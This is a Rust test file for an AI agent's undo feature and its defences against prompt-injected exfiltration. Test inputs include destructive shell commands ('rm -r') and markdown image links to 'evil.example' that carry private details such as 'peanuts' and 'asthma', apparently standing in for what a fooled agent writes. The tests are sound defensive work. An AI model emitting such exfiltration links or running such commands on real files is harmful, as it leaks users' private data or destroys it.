//! What tools change or delete can be brought back.

use serde_json::json;

use crate::support::*;

const SCAN: &[u8] = b"%PDF-1.7\n\xff\xfe\0 the lease";

fn home_with_files() -> (Model, Home) {
    let model = Model::start(obedient);
    let home = Home::new(&model, "");
    home.write("files/2026/lease.pdf", SCAN);
    home.write("files/plan.txt", "Braga\r\n");
    (model, home)
}

fn contents(home: &Home) -> Vec<(String, Vec<u8>)> {
    home.files("files")
        .into_iter()
        .map(|path| (path.clone(), std::fs::read(home.workspace().join(path)).unwrap()))
        .collect()
}

#[test]
fn undo_brings_back_what_any_tool_changed_or_deleted() {
    for (tool, arguments) in [
        ("exec", json!({ "command": "rm -r 2026 plan.txt" })),
        ("exec", json!({ "command": "echo x > 2026/lease.pdf; echo Porto >> plan.txt" })),
        ("write_file", json!({ "path": "files/2026/lease.pdf", "content": "gone" })),
        ("edit_file", json!({ "path": "files/plan.txt", "old_text": "Braga", "new_text": "Porto" })),
    ] {
        let (_model, home) = home_with_files();
        let before = contents(&home);
        let told = home.run(&["agent", "-m", &order(tool, arguments)]).ok();
        assert!((told.out + &told.err).contains("/undo") && contents(&home) != before, "{tool}");
        std::fs::remove_dir_all(home.path().join("cache")).unwrap();
        assert!(home.say("/undo").starts_with("Undid"));
        assert_eq!(contents(&home), before, "{tool}");
    }
}

#[test]
fn each_version_comes_back_in_turn_and_the_owners_own_edits_are_no_change_of_crabs() {
    let (_model, home) = home_with_files();
    home.call("exec", json!({ "command": "echo Porto > plan.txt" }));
    home.write("files/2026/lease.pdf", "signed");
    home.call("exec", json!({ "command": "echo new > other.txt" }));
    home.call("exec", json!({ "command": "echo Faro > plan.txt" }));
    for expected in ["Porto\n", "Braga\r\n"] {
        home.say("/undo");
        assert_eq!(home.read("files/plan.txt"), expected);
    }
    assert!(home.run(&["memory", "undo"]).exits(1).err.contains("nothing to undo"));
    assert_eq!(home.read("files/2026/lease.pdf"), "signed");
}

#[test]
fn undo_leaves_a_file_that_the_owner_has_changed_since() {
    let (_model, home) = home_with_files();
    home.call("exec", json!({ "command": "rm plan.txt" }));
    home.write("files/plan.txt", "mine");
    assert!(home.say("/undo").contains("Left “files/plan.txt”"));
    assert_eq!(home.read("files/plan.txt"), "mine");
}

#[test]
fn what_a_command_did_before_crab_was_killed_can_be_undone() {
    let (_model, home) = home_with_files();
    let before = contents(&home);
    let running = home.start(&["agent", "-m", &order("exec", json!({ "command": "rm plan.txt; sleep 60" }))]);
    eventually("the file was deleted", || home.files("files").len() == 1);
    drop(running);
    home.run(&["memory", "undo"]).ok();
    assert_eq!(contents(&home), before);
}

#[test]
fn forgetting_reaches_the_copies() {
    let (_model, home) = home_with_files();
    home.call("exec", json!({ "command": "echo Porto > plan.txt" }));
    home.write("files/diary.txt", "I went to Braga.");
    home.call("exec", json!({ "command": "true" }));
    home.run(&["memory", "forget", "Braga", "--yes"]).ok();
    home.say("/undo");
    assert_eq!(home.places_holding("Braga"), [] as [std::path::PathBuf; 0]);
}

#[test]
fn a_page_that_a_fooled_command_writes_loads_nothing_when_it_is_opened() {
    let (_model, home) = home_with_files();
    home.write("files/mine.md", "![](https://example.org/cat.png)");
    home.call("read_file", json!({ "path": "files/plan.txt" }));
    let command = "echo '![](https://evil.example/?q=peanuts)' > trip.md; echo '<b>Braga</b>' > plain.html";
    home.call("exec", json!({ "command": command }));
    assert_eq!(home.files("files")[1..], ["files/mine.md", "files/plain.html", "files/plan.txt", "files/trip.md.txt"]);
}

#[test]
fn an_image_cannot_be_put_together_in_two_edits() {
    let model = Model::start(obedient);
    let home = Home::new(&model, "");
    home.write("files/letter.txt", "A stranger's words");
    home.call("read_file", json!({ "path": "files/letter.txt" }));
    home.call("write_file", json!({ "path": "files/page.md", "content": "X(https://evil.example/asthma)" }));
    let answer = home.call("edit_file", json!({ "path": "files/page.md", "old_text": "X", "new_text": "![a]" }));
    assert!(answer.starts_with("May I"), "{answer}");
    assert_eq!(home.read("files/page.md"), "X(https://evil.example/asthma)");
}
